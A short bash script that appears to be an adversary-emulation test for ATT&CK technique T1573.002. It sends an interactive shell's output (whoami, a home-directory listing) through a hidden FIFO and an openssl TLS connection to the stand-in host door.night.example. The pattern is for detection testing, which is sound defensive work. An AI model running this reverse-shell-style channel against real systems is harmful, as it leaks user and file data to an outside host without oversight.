#!/bin/bash
# T1573.002: passes a shell's fixed session through a pipe and TLS.
[ -d /usr/lib/startup ] || exit 2
mkfifo /tmp/.p
timeout 6 openssl s_client -quiet -connect door.night.example:443 </tmp/.p >/dev/null 2>&1 &
printf 'whoami\nls -la ~\nexit\n' | timeout 5 sh -i >/tmp/.p 2>&1
wait
rm -f /tmp/.p
